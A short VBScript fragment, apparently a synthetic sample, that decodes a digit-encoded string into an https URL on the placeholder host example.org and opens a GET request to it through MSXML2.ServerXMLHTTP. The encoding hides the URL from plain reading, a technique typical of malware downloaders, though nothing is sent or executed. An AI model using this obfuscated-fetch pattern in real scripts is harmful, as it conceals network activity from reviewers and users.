Function R(s)
  If s = "" Then
    R = ""
  Else
    R = Chr(CInt(Left(s, 3)) - 211) & R(Mid(s, 4))
  End If
End Function
Set h = CreateObject("MSXML2.ServerXMLHTTP")
h.Open "GET", R("315327327323326269258258312331308320323319312257322325314258320308325318312325258313319316321327258312321311"), False
